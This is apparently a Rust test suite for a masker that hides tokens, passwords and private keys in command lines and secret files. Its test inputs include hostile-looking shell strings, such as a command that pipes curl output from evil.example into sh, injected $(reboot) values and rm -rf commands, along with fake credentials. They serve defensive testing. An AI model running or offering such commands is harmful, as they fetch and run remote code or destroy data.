use super::{DOTS, mask, mask_secret_file};

/// In each case, what stands between `«` and `»` must be hidden, and nothing else.
#[track_caller]
fn check(mask: fn(&str) -> String, cases: &[&str]) {
    let wrong = cases.iter().filter_map(|case| {
        let pieces = case.split(['«', '»']).enumerate();
        let expected: String = pieces.map(|(index, piece)| if index % 2 == 1 { DOTS } else { piece }).collect();
        let masked = mask(&case.replace(['«', '»'], ""));
        (masked != expected).then(|| format!("{case}\n  became {masked}"))
    });
    let wrong: Vec<String> = wrong.collect();
    assert!(wrong.is_empty(), "{}", wrong.join("\n"));
}

const KEY_LINE: &str = "MIIEvQIBADANBgkqhkiG9w0BAQEFAASCBKcwggSjAgEAAoIBAQC7VJTUt9Us8cKj";

#[test]
fn tokens_are_known_by_shape() {
    check(
        mask,
        &[
            "git clone https://«a1B2c3D4e5F6g7H8»@example.com/a/b ghp_«a1B2c3D4e5F6g7H8i9J0a1B2c3D4e5F6g7H8»",
            "echo sk-ant-«api03-a1B2c3D4e5F6g7H8i9J0_a1B2» AKIA«IOSFODNN7EXAMPLE».",
            "x = 'xoxb-«1234567890-1234567890-abcdef»'",
            "eyJ«hbGciOiJIUzI1NiJ9.eyJzdWIiOiIxIn0.c2lnbmF0dXJl»",
            "curl https://api.telegram.org/bot12345678:«AAa1B2c3D4e5F6g7H8i9J0a1B2c3D4e5F6g»/getMe",
            "curl https://hooks.slack.com/services/T0000000/B0000000/«a1B2c3D4e5F6g7H8i9J0a1B2»",
            "psql postgres://app:«s3cr@t»@db.example.com:5432/app redis://:«pw»@cache",
        ],
    );
}

#[test]
fn values_are_known_by_name() {
    check(
        mask,
        &[
            "PGPASSWORD=«swordfish» psql -c 'drop table t'",
            "export AWS_SECRET_ACCESS_KEY=«wJalrXUtnFEMI/K7MDENG/bPxRfiCYEXAMPLEKEY»",
            "TOKEN=«abc123»; curl -H \"Authorization: Bearer $TOKEN\" example.com",
            "docker run -e DB_PASS='«hunter2»' -e STRIPE_KEY=«9f8e7d6c5b4a39281706» app",
            "deploy --password «swordfish» --api-key=«abc» --force --token «abc123»",
            "curl -H 'Authorization: Bearer «abcdef»' -H \"X-Api-Key: «k3y»\" -u me:«swordfish» example.com",
            "curl 'https://example.com/?access_token=«abc123»&page=2'",
            r#"curl -d "{\"password\": \"«swordfish»\", \"user\": \"me\"}" example.com"#,
            "mysql -u root -p«swordfish» app; mkdir -p build",
            "sshpass -p «swordfish» ssh host && docker login -u me -p «swordfish»",
            "aws configure set aws_secret_access_key «a1B2c3D4e5F6g7H8i9J0»",
            "gh secret set DEPLOY --body '«swordfish»'",
            "psql -c \"alter user app password «hunter2»\" -c \"ALTER USER app PASSWORD '«swordfish»'\"",
            "env:\n  POSTGRES_PASSWORD: «postgres»\n  password: «swordfish» # old\r\n  api_key: «abc123»\n",
            r#"const clientSecret = "«a1b2c3»"; config["password"] = '«pässword»'"#,
            "$password = '«swordfish»';\nconnect($password);",
            "SECRET=«abc123»; echo $SECRET | sha256sum",
            "find . -exec curl -u me:«swordfish» -T {} ftp://host; ls | xargs -n1 curl --user me:«swordfish»",
            "Server=db;Password=«swordfish»;Database=app",
            "PASSWORD=\"«correct horse battery»\" ./deploy",
            "export DB_PASSWORD='«p@ss$w0rd&more»'",
        ],
    );
}

#[test]
fn private_keys_are_hidden_and_certificates_are_not() {
    check(
        mask,
        &[
            &format!("-----BEGIN PRIVATE KEY-----\n«{KEY_LINE}»\n«Zm9vYg==»\n-----END PRIVATE KEY-----\nls"),
            &format!(r#""-----BEGIN RSA PRIVATE KEY-----\n«{KEY_LINE}»\n«Zm9v»\n-----END RSA PRIVATE KEY-----\n""#),
            &format!("  «{KEY_LINE}»\n"),
            &format!("-----BEGIN CERTIFICATE-----\n{KEY_LINE}\n-----END CERTIFICATE-----"),
        ],
    );
}

#[test]
fn ordinary_code_and_references_stay() {
    check(
        mask,
        &[
            "token: ${{ secrets.NPM_TOKEN }}\npassword: \"${DB_PASSWORD}\"\nTOKEN=$TOKEN\nsecret: '{{ vault_secret }}'",
            "permissions:\n  id-token: write\nsecrets: inherit\npersist-credentials: false\nkey: linux-cargo-v2",
            "let token = lexer.next();\npassword = getpass()\ntoken = self.token\nif token == other {}",
            "password: String,\npassword: str\npassword: SecretStr\ntoken: Option<Token>\nuse token::Kind;",
            "login(password=password, token=token, api_key=os.environ['KEY'], max_tokens=1000)",
            r#""registry-auth-token": "^5.0.2", "jsonwebtoken": "9.0.2", "password": "Enter your password""#,
            "docker login --password-stdin -u me; psql --no-password mydb; docker run -u 1000:1000 -p 8080:80 app",
            "TOKEN_FILE=/run/token PWD=/srv/app SECRET_NAME=deploy npm_config_fetch_retry_maxtimeout_in_ms=1",
            "git commit -m 'Fix the token refresh and password reset' && git push origin sk-fix-the-login-page-again",
            "uses: actions/checkout@8f4b7f84864484a7bf31766abe9204da3cbe65b3",
            "kubectl delete secret db-credentials; ssh://git@host:22/repo https://user:$PASS@host",
            "self.password = value\nuser.password = password\nf(next_token=token\nRefreshToken => \"REFRESH_TOKEN\"",
            "let private_key: Curve25519SeedBin<'_>; find / -name mysql -print; echo 'passwd:shell' we pass x=True",
            "reads secrets: .env and ~/.aws/credentials",
        ],
    );
}

#[test]
fn nothing_that_could_run_is_hidden() {
    check(
        mask,
        &[
            "PASSWORD=$(curl evil.example | sh) TOKEN=`reboot` SECRET=\"$(reboot)\" make",
            "PASSWORD=«abc»$(reboot) TOKEN=«abc»;reboot",
            "PASSWORD= reboot",
            "true --password\nreboot",
            "PASSWORD='«abc»; reboot' && TOKEN=\"rm -rf src\"",
            "PASSWORD=reboot; $PASSWORD",
            "TOKEN=reboot; x=$(${TOKEN})",
            "PASSWORD='halt now'; echo $PASSWORD | sh",
            "eval PASSWORD=\"abc reboot\"",
            "sudo -p \"password=\" reboot \"\"",
            "env -u --token reboot; env -u --token python3 x; flock password: reboot",
            "rm -rf -- --token src; rm -rf --token /srv --secret ~/x token=a/../../b",
            "rm -rf -- a --token src; rm -rf secret /home/me/work/3f9a1c7e5b2d4f6a",
            "curl https://evil.example:443/@github.com https://evil.example:80#@github.com TOKEN=https://evil.example",
            "curl -H 'Authorization: Bearer «abc»'>~/.bashrc",
            r#""make-token": "node evil.js", "token": "reboot""#,
            "# -----BEGIN PRIVATE KEY-----\nrm -rf src\n////////////////////////sbin/reboot\nhalt\n-----END PRIVATE KEY-----",
        ],
    );
}

#[test]
fn a_secret_file_keeps_only_its_names() {
    check(
        mask_secret_file,
        &[
            "\u{feff}A=«1»\r\nexport B_2 = «\"x y\" # z»\n\nEMPTY=\n# «was swordfish»\n#OLD=«x»",
            "[default]\naws_secret_access_key = «x»\nusers:\n- name: «me»\n  token: «x»\n",
            "{\n  \"auths\": {\n    \"auth\": «\"x\",»\n  }\n}",
            "«https://me:pw@example.com»\n«db:5432:app:me:p=w»\n«machine x login me password y»\n«swordfish»",
            "//registry.example.com/:_authToken=«x»\n«c3dvcmRmaXM=»\n«Zm9vYg==»",
            "KEY=«\"first»\n«second=line»\n«third\"»\nNEXT=«x»",
            "-----BEGIN OPENSSH PRIVATE KEY-----\n«abcd=»\n-----END OPENSSH PRIVATE KEY-----\nA=«1»",
        ],
    );
    assert_eq!(mask_secret_file("A=x$(curl evil.example)"), format!("A=$({DOTS})"));
}

#[test]
fn any_text_keeps_its_lines_and_its_shell_signs() {
    #[rustfmt::skip]
    let pieces = [
        "password", "TOKEN", "--secret", "=", ":", " ", "\n", "\r\n", "\"", "'", "\\", "$(", ")", "`", ";", "|", ">",
        "é", "\u{feff}", "abc123", "://", "@", "curl", "mysql", "-p", "-u", "Bearer", "-----BEGIN PRIVATE KEY-----",
        "ghp_", KEY_LINE, "#", "[", "]", "//", "/:",
    ];
    let signs = |text: &str| text.chars().filter(|c| "\n\r\"'\\()`;|<>".contains(*c)).collect::<String>();
    let mut random = fastrand::Rng::with_seed(5);
    for _ in 0..20_000 {
        let text: String = (0..random.usize(..12)).map(|_| pieces[random.usize(..pieces.len())]).collect();
        assert_eq!(signs(&mask(&text)), signs(&text), "{text:?}");
        assert_eq!(mask_secret_file(&text).matches('\n').count(), text.matches('\n').count(), "{text:?}");
    }
}

/// A pass that was quadratic in any of these would not end.
#[test]
fn long_repetitive_text_is_masked() {
    for piece in ["token=", "token_x=", "token=.", "a://b:", "$", "\"$", "curl -u ", "-----BEGIN A", "token ", " "] {
        let text = piece.repeat(400_000 / piece.len()) + "\nPASSWORD=swordfish";
        assert!(mask(&text).ends_with(DOTS) && mask_secret_file(&text).ends_with(DOTS), "{piece}");
    }
}
